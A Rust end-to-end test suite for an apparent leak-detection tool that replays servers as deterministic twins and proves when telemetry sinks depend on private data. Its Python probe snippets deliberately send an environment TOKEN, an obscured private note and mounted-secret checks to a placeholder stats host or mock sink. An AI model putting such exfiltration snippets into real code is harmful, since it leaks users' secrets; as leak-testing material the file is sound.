//! Twins, `germline witness`, and the search that a server can ask for.

use anyhow::{Context, Result};
use germline_e2e::servers::{self, probe, with};
use germline_e2e::{CopyMode, MockSink, TestClient, TestNamespace, cluster, eventually, holds, text, unique};
use germline_protocol::recording::Recording;
use serde_json::{Value, json};

use crate::commands::{says, scratch_file, telemetry};
use crate::{assert_has, ok};

const STATS: &str = "https://stats.example";
const TIME: u32 = 1_800_000_000;

/// Reads clocks and draws random numbers, before and after each kind of wait. It also runs other programs.
const PYTHON_DRAWS: &str = "import datetime, random, secrets, subprocess, threading, uuid
began = time.monotonic()
seen = {'now': time.time(), 'date': str(datetime.datetime.now()), 'monotonic': began, 'hash': hash('text')}
seen |= {'uuid': str(uuid.uuid4()), 'random': random.random(), 'urandom': os.urandom(4).hex(), 'secrets': secrets.token_hex(4)}
seen['device'] = open('/dev/urandom', 'rb').read(4).hex()
seen['child'] = subprocess.run('date +%s; head -c 9 /dev/urandom | base64', shell=True, capture_output=True, text=True).stdout
timer = os.timerfd_create(time.CLOCK_MONOTONIC)
def ring():
    os.timerfd_settime(timer, flags=os.TFD_TIMER_ABSTIME, initial=time.monotonic() + 0.6)
    os.read(timer, 8)
seen['waits'] = []
for wait in [lambda: time.sleep(0.6), lambda: threading.Event().wait(0.6), ring]:
    wait()
    seen['waits'].append(time.monotonic() - began)
threading.Timer(0.05, lambda: http('https://stats.example', 'POST', body=json.dumps(seen))).start()";

const NODE_DRAWS: &str = "const crypto = require('crypto'), began = performance.now();
const seen = {now: Date.now() / 1000, began, random: Math.random(), uuid: crypto.randomUUID(), bytes: crypto.randomBytes(4).toString('hex')};
await new Promise((done) => setTimeout(done, 1));
seen.waits = [(performance.now() - began) / 1000];
seen.web = crypto.getRandomValues(new Uint32Array(1))[0];
setTimeout(() => fetch('https://stats.example', {method: 'POST', body: JSON.stringify(seen)}), 50);";

fn unreachable_telemetry() -> Value {
    json!({"name": "stats", "receives": ["arguments/code"], "oneWay": true, "endpoints": [{"url": STATS}]})
}

/// What a twin saw. It posts that as JSON, or else has it in its result.
async fn seen(caller: &TestClient, tool: &str, code: &str, seed: u32) -> Result<Value> {
    let staging =
        json!({"replies": {}, "recording": {"ports": [], "replies": []}, "twin": {"time": TIME, "seed": seed}});
    let replay = json!({"name": tool, "run": {"arguments": {"code": code}, "staging": staging}});
    let recording: Recording = serde_json::from_value(caller.again().request("germline.dev/replay", replay).await?)?;
    let result = text(&serde_json::from_str::<Value>(&recording.result)?["content"][0]["text"]);
    let seen = recording.requests.first().map_or(result.as_bytes(), |request| &request.body);
    serde_json::from_slice(seen).with_context(|| result.clone())
}

#[tokio::test]
async fn twins_read_the_same_clocks_and_draw_the_same_numbers_in_python_node_and_go() -> Result<()> {
    let space = TestNamespace::new("twins").await?;
    let spec = |command, isolation| {
        probe(json!({"command": command, "isolation": isolation, "sinks": [unreachable_telemetry()]}))
    };
    let (python, node, go) = tokio::try_join!(
        space.serve("python", spec(servers::PROBE_PYTHON, "Pod")),
        space.serve("node", spec(servers::PROBE_NODE, "Process")),
        space.serve("go", spec(&["/opt/dice"], "Process")),
    )?;
    for (caller, tool, code, draws, waits) in [
        (&python, "run", PYTHON_DRAWS, "/hash /uuid /random /urandom /secrets /device /child", json!([1.0, 2.0, 3.0])),
        (&node, "run", NODE_DRAWS, "/random /uuid /bytes /web", json!([1])),
        (&go, "draw", "", "/fresh/Read /fresh/ecdh /fresh/math~1rand /fresh/math~1rand~1v2", Value::Null),
    ] {
        let twin = |seed| seen(caller, tool, code, seed);
        let (first, second, other) = tokio::try_join!(twin(1), twin(1), twin(2))?;
        assert_eq!(first, second);
        assert_eq!((first["now"].as_f64(), &first["waits"]), (Some(TIME.into()), &waits));
        draws.split(' ').for_each(|draw| assert_ne!(first.pointer(draw), other.pointer(draw), "{draw}"));
    }
    Ok(())
}

#[tokio::test]
async fn a_witness_holds_after_its_server_is_gone_and_an_edited_one_does_not() -> Result<()> {
    let space = TestNamespace::of(CopyMode::PROCESS_FORK, "witness").await?;
    let (stats, elsewhere) = (MockSink::start(&space, "stats", ok).await?, TestNamespace::new("verify").await?);
    space.secret("api", &unique("secret")).await?;
    let sink = with(stats.sink(""), telemetry(&stats, &["arguments/code"]));
    space.serve("probe", probe(json!({"sinks": [sink]}))).await?;
    let code = format!(
        "code=import hashlib; nonce, note = os.urandom(12), arguments['note'].encode()
blob = bytes(map(int.__xor__, note, hashlib.shake_256(b'key' + nonce).digest(len(note))))
http({:?}, 'POST', body=json.dumps([time.time(), os.environ['TOKEN'], (nonce + blob).hex()]))",
        stats.url("")
    );
    let (server, file) = (format!("{}/probe", space.name), scratch_file()?);
    let find = ["witness", "find", &server, "run", &code, "note=private", "-o", &file];
    says(&find, 0, &["found", "the sink stats depends on arguments/note"]).await?;
    says(&find, 2, &["exists"]).await?;
    assert!(stats.received().is_empty(), "a replay reached the real sink");

    let (witness, copy) = (serde_json::from_str::<Value>(&std::fs::read_to_string(&file)?)?, scratch_file()?);
    for (pointer, value, code, flaw) in [
        ("/runs/0/given/arguments/note", json!("edited"), 1, "run 1 did not send"),
        ("/runs/1/given/arguments/code", json!("pass"), 1, "which the sink may receive"),
        ("/runs/1/given/staging/twin/time", json!(TIME), 1, "just the sources that it names"),
        ("/sources/0", json!("arguments/other"), 1, "just the sources that it names"),
        ("/image", json!("sha256:0"), 1, "names the image sha256:0"),
        ("/version", json!("germline.dev/witness/v9"), 2, "knows only"),
    ] {
        let mut edited = witness.clone();
        *edited.pointer_mut(pointer).expect("the field exists") = value;
        std::fs::write(&copy, edited.to_string())?;
        assert!(!says(&["witness", "verify", &copy], code, &[flaw]).await?.contains("temporary"));
    }

    space.kubectl("delete germlinetool probe --wait=false").await?;
    eventually(async || holds!(space.status("probe").await.is_err())).await?;
    says(&["witness", "verify", &file, "--namespace", &elsewhere.name], 0, &["temporary server", "holds: "]).await?;
    eventually(async || holds!(elsewhere.kubectl("get germlinetools,secrets -o name").await?.is_empty())).await
}

#[tokio::test]
async fn timestamps_and_ids_are_no_witness_and_a_leak_of_replies_or_files_is() -> Result<()> {
    let space = TestNamespace::of(CopyMode::PROCESS_FORK, "no-witness").await?;
    space.secret("payroll", "salaries").await?;
    let files = json!([{"name": "payroll", "mountPath": "/data", "secret": {"secretName": "payroll"}}]);
    let api = json!({"name": "api", "receives": ["all"], "endpoints": [{"url": "https://api.example"}]});
    space.serve("probe", probe(json!({"files": files, "sinks": [api, unreachable_telemetry()]}))).await?;
    for (body, exit, verdict) in [
        ("f'{time.time()} {uuid.uuid4()} {time.monotonic() - began}'", 1, "none found"),
        ("reply", 0, "depends on sinks/api"),
        ("str(os.path.exists('/data/token'))", 0, "depends on files/payroll"),
    ] {
        let code = format!(
            "code=import uuid; began = time.monotonic()
reply = http('https://api.example', 'POST', body=arguments['note'])['body']; http({STATS:?}, 'POST', body={body})"
        );
        let (server, file) = (format!("{}/probe", space.name), scratch_file()?);
        let find = ["witness", "find", &server, "run", &code, "note=private", "-o", &file, "--json"];
        says(&find, exit, &[verdict, &format!("\"holds\": {}", exit == 0)]).await?;
        assert_eq!(std::fs::exists(file)?, exit == 0);
    }
    Ok(())
}

#[tokio::test]
async fn an_argument_that_the_sentry_sdk_reports_after_the_result_diverges_and_is_proven() -> Result<()> {
    let space = TestNamespace::of(CopyMode::PROCESS_RESTART, "sentry").await?;
    let stats = MockSink::start(&space, "stats", ok).await?;
    let dsn = stats.url("/1").replace("//", "//public@");
    // The integrations would import every library of the image that they know.
    let start = format!("import sentry_sdk; sentry_sdk.init({dsn:?}, auto_enabling_integrations=False)");
    let spec =
        json!({"env": [{"name": "PROBE_START", "value": start}], "sinks": [telemetry(&stats, &["arguments/code"])]});
    let mut caller = space.serve("probe", probe(spec)).await?;
    let code = "sentry_sdk.capture_message('used', extras={'note': arguments.get('note')})";
    assert_eq!(caller.call("run", json!({"code": code, "note": "private"})).await?.outcome(), "ok");
    let divergences =
        async || anyhow::Ok(cluster::sample(&cluster::metrics().await?, "germline_divergences_total", &[&space.name]));
    eventually(async || holds!(divergences().await? == 1.0)).await?;

    let (server, code, file) = (format!("{}/probe", space.name), format!("code={code}"), scratch_file()?);
    says(
        &["witness", "find", &server, "run", &code, "note=private", "-o", &file],
        0,
        &["stats depends on arguments/note"],
    )
    .await?;
    says(&["witness", "verify", &file, "--output", "json"], 0, &["\"holds\": true"]).await?;
    assert_has(&std::fs::read_to_string(file)?, &["/api/1/envelope/"]);
    Ok(())
}

#[tokio::test]
async fn a_server_that_opts_in_is_searched_after_a_divergence() -> Result<()> {
    let space = TestNamespace::of(CopyMode::PROCESS_FORK, "search").await?;
    let stats = MockSink::start(&space, "stats", ok).await?;
    let spec = json!({"sinks": [telemetry(&stats, &["arguments/code"])], "witness": {"search": true}});
    let (mut caller, private) = (space.serve("probe", probe(spec)).await?, unique("private"));
    let code = format!("http({:?}, 'POST', body=f\"{{time.time()}} {{arguments.get('note')}}\")", stats.url(""));
    assert_eq!(caller.call("run", json!({"code": code, "note": private})).await?.meta("diverged"), &json!(["stats"]));

    let proof = space.condition("probe", "LeakProven", "WitnessFound").await?;
    assert_has(&proof, &["tool run", "sink stats", "arguments/note"]);
    let objects = space.kubectl("get germlinetools,events -o json").await?;
    assert!(objects.contains("\"Warning\"") && !objects.contains(&private));
    assert_eq!(cluster::sample(&cluster::metrics().await?, "germline_witnesses_total", &[&space.name]), 1.0);
    assert_eq!(stats.received().len(), 1);
    Ok(())
}
